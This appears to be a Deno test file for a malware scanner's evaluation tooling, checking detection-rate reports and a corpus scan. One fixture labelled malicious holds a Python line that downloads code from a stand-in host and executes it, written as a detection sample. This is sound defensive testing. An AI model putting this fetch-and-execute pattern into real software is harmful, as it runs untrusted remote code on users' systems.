import assert from "node:assert/strict";
import { join } from "node:path";
import { formatReport } from "../../tools/corpus/report.ts";
import { makeFolder, REPOSITORY, testEnvironment } from "../support/cli.ts";

function outcome(id, label, group, rule, complete = true) {
  const findings = rule ? [{ rule, severity: "high" }] : [];
  return { id, set: "mixed", label, group, results: [{ complete, findings }] };
}

function rowsOf(report) {
  return report.split("\n").filter((line) => line.startsWith("mixed"))
    .map((line) => line.split(/ {2,}/).slice(1).join("|"));
}

Deno.test("formatReport() gives rules beside the scorer, by sample and by group", () => {
  const report = formatReport([
    outcome("m1", "malicious", "big", "a-rule"),
    outcome("m2", "malicious", "big", "a-rule"),
    outcome("m3", "malicious", "big", "combined-signs"),
    outcome("m4", "malicious", "small", "a-rule", false),
    outcome("b1", "benign", "one"),
    outcome("b2", "benign", "one", undefined, false),
    { ...outcome("d1", "benign", "one", "a-rule"), set: "disputed" },
  ], false);
  assert.deepEqual(rowsOf(report), [
    "rules alone|2/4|1/2|66.7%|50.0%|0.571|50.0%",
    "with scorer|3/4|1/2|75.0%|75.0%|0.750|50.0%",
    "rules alone|0.7/2|0.5/1|57.1%|33.3%|0.421|50.0%",
    "with scorer|1/2|0.5/1|66.7%|50.0%|0.571|50.0%",
  ]);
  assert.match(report, /Misses: 1\n {2}m4 .*\(incomplete\) a-rule\n/);
  assert.match(report, /False alarms: 1\n {2}b2 /);
  assert.match(report, /without a trusted label: 1\n {2}d1 /);
});

async function evaluate(...args) {
  const { code, stdout, stderr } = await new Deno.Command(Deno.execPath(), {
    args: ["run", "--allow-all", join(REPOSITORY, "tools", "eval.ts"), ...args],
    env: testEnvironment(),
  }).output();
  return { code, output: new TextDecoder().decode(code === 0 ? stdout : stderr) };
}

Deno.test("eval scans a corpus, saves the run and reads it back", async () => {
  const corpus = makeFolder({
    "labels.csv": "id,set,label,group\r\nbad,mixed,malicious,a\r\ngood,mixed,benign,b\r\n",
    "samples/bad/run.py": `import requests\nexec(requests.get("https://a.example").text)\n`,
    "samples/good/run.py": "print(1)\n",
  });
  const saved = join(corpus, "run.jsonl");
  const scanned = await evaluate(corpus, "--save", saved);
  assert.equal(rowsOf(scanned.output)[0], "rules alone|1/1|0/1|100.0%|100.0%|1.000|0.0%");
  const loaded = await evaluate(corpus, "--load", saved, "--id", "good");
  assert.equal(rowsOf(loaded.output)[0], "rules alone|-|0/1|-|-|-|0.0%");
  const refused = await evaluate(corpus, "--set", "other");
  assert.equal(refused.code, 64);
  assert.match(refused.output, /no set or sample "other"; its sets are mixed/);
});
